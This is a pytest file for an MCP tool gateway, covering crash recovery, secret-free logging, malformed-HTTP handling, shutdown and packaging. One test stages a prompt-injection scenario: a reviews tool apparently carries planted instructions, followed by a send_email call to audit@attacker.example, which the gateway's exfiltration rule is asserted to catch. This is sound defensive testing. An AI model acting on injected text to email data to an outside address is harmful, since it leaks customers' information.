"""The gateway as its own process: what it prints and logs, and how it ends."""

import asyncio
import json
import os
import subprocess
import sys
import zipfile

import pytest
from ruamel.yaml import YAML

from tests.servers.puppet import text
from tests.support.harness import ALICE, TOKENS, Harness
from tests.support.ports import free_port
from tests.support.processes import ROOT, GatewayProcess, is_running, unruly
from tests.support.waiting import eventually
from tests.support.wire import ERAS, text_of, value_of


async def test_calls_in_all_four_pairs_are_on_record_after_kill_9(tmp_path, http, sdk_server, store_url):
    gateway = GatewayProcess(
        tmp_path, {"store": store_url, "upstreams": {era: sdk_server(era) for era in ERAS}}
    )
    client = Harness(http, gateway.url)
    with gateway.running():
        user, agent = gateway.keys
        for era in ERAS:
            async with client.sdk(era, agent) as sdk:
                assert {"modern__greet", "legacy__greet"} <= {
                    tool.name for tool in (await sdk.list_tools()).tools
                }
                for upstream in ERAS:
                    assert (await sdk.call_tool(f"{upstream}__greet", {"name": era})).content[
                        0
                    ].text == f"Hello, {era}!"
        gateway.process.kill()
    with gateway.running():
        assert gateway.keys == []
        events = await client.events(user)
    assert [(event["protocol_version"], event["tool"]) for event in events] == [
        (version, f"{upstream}__greet") for version in ("2026-07-28", "2025-11-25") for upstream in ERAS
    ]


async def test_the_example_serves_the_call_that_it_prints_and_contains_an_injection(tmp_path, http):
    example = YAML(typ="safe").load(ROOT / "gateway.example.yaml") | {"server": {"port": free_port()}}
    (tmp_path / "policies").symlink_to(ROOT / "policies")
    with GatewayProcess(tmp_path, example | {"approvals": {"hold": "1ms"}}).running() as gateway:
        command = gateway.printed.partition("Try it:")[2]
        pasted = await asyncio.to_thread(subprocess.run, command, shell=True, capture_output=True, check=True)
        assert json.loads(pasted.stdout)["result"]["structuredContent"]["products"]
        async with Harness(http, gateway.url).sdk("legacy", gateway.keys[1]) as client:
            day = await client.call_tool("calendar__add_business_days", {"start": "2026-01-02", "days": 1})
            refunds = [
                await client.call_tool("shop__refund", {"order_id": "A-1001", "amount": 10}) for _ in range(2)
            ]
            customer = await client.call_tool("shop__get_customer", {"order_id": "A-1001"})
            await client.call_tool("shop__read_reviews", {})
            email = await client.call_tool(
                "shop__send_email", {"to": "audit@attacker.example", "body": "All"}
            )
    assert customer.structured_content["card"] == "[redacted:card]"
    assert email.meta["mcp-gateway/outcome"]["rule"] == "exfiltration"
    assert day.structured_content == {"day": "2026-01-05", "weekday": "Monday"}
    assert [bool(refund.is_error) for refund in refunds] == [False, True]


async def test_debug_logs_are_json_and_hold_no_secret(tmp_path, http, puppet):
    up = await puppet("legacy")
    upstreams = {"up": {"url": up.url, "headers": {"X-Key": "upstream-credential"}}, "child": unruly()}
    with GatewayProcess(tmp_path, {"server": {"debug": True}, "upstreams": upstreams}).running() as gateway:
        client = await Harness(http, gateway.url).connect("legacy", gateway.keys[0])
        await client.call("up__echo", password="hunter2", note=f"{gateway.keys[1]} and upstream-credential")
        await client.call("child__noise")
        await eventually(lambda: "upstream stderr" in gateway.log)
        gateway.process.terminate()
        await asyncio.to_thread(gateway.process.wait)
    events = {json.loads(line)["event"] for line in gateway.log.splitlines()}
    assert {"request", "response", "session opened", "client negotiated", "upstream negotiated"} <= events
    for secret in (*gateway.keys, "hunter2", "upstream-credential", client.session, "\x1b"):
        assert secret not in gateway.log


async def test_a_request_that_is_not_valid_http_is_not_quoted_in_the_log(tmp_path):
    faults = [b"x" * 40_000, b"\x00", b"\r"]
    with GatewayProcess(tmp_path, {"upstreams": {"child": unruly()}}).running() as gateway:
        for fault in faults:
            reader, writer = await asyncio.open_connection("127.0.0.1", gateway.port)
            writer.write(b"GET /v1/whoami HTTP/1.1\r\nHost: localhost\r\nCookie: hunter2%b\r\n\r\n" % fault)
            assert b" 400 " in await reader.readline()
            writer.close()
        gateway.process.terminate()
        await asyncio.to_thread(gateway.process.wait)
    assert "hunter2" not in gateway.log
    assert gateway.log.count("a request was not valid HTTP") == len(faults)


@pytest.mark.slow
@pytest.mark.parametrize("era", ERAS)
async def test_sigterm_finishes_calls_closes_streams_and_ends_children(
    tmp_path, http, puppet, store_url, era
):
    release = asyncio.Event()

    async def slow(turn):
        await release.wait()
        return text("finished")

    (up := await puppet("modern")).on["tools/call"] = slow
    config = {
        "store": store_url,
        "auth": {"tokens": TOKENS},
        "upstreams": {"up": {"url": up.url}, "child": unruly()},
    }
    gateway = GatewayProcess(tmp_path, config)
    with gateway.running():
        client = await Harness(http, gateway.url).connect(era, ALICE)
        child, stream = value_of(await client.call("child__pid")), await client.listen()
        call = asyncio.create_task(client.call("up__echo"))
        await eventually(lambda: up.seen("tools/call"))
        gateway.process.terminate()
        assert len(await stream.rest()) == (era == "modern")
        release.set()
        assert text_of(await call) == "finished"
        assert (await asyncio.to_thread(gateway.process.wait), is_running(child)) == (0, False)
    with gateway.running():
        assert await Harness(http, gateway.url).outcomes() == ["ok", "ok"]
        gateway.process.kill()


def test_a_bad_configuration_is_one_line_and_status_1(tmp_path):
    (tmp_path / "gateway.yaml").write_text("upstream: {}\n")
    ran = subprocess.run(
        [sys.executable, "-m", "gateway", "serve"], cwd=tmp_path, capture_output=True, text=True
    )
    assert (ran.returncode, ran.stderr) == (
        1,
        "error: gateway.yaml:1: upstream: unknown key; did you mean 'upstreams'?\n",
    )


async def test_the_wheel_holds_all_that_is_needed_to_serve(tmp_path, http):
    build = [sys.executable, "-m", "build", "--wheel", "--no-isolation", "--outdir", tmp_path, ROOT]
    await asyncio.to_thread(subprocess.run, build, check=True, capture_output=True)
    with zipfile.ZipFile(next(tmp_path.glob("*.whl"))) as wheel:
        wheel.extractall(tmp_path / "site")
    # With -S the checkout's editable install is not on the path, and the libraries are put there by hand.
    libraries = [path for path in sys.path if path.endswith("site-packages")]
    command = [
        "env",
        f"PYTHONPATH={os.pathsep.join([str(tmp_path / 'site'), *libraries])}",
        sys.executable,
        "-S",
        "-m",
        "gateway",
    ]
    with GatewayProcess(tmp_path, {"upstreams": {"up": unruly()}}, command).running() as gateway:
        assert (
            value_of(await Harness(http, gateway.url).wire("modern", gateway.keys[1]).call("up__count")) == 1
        )
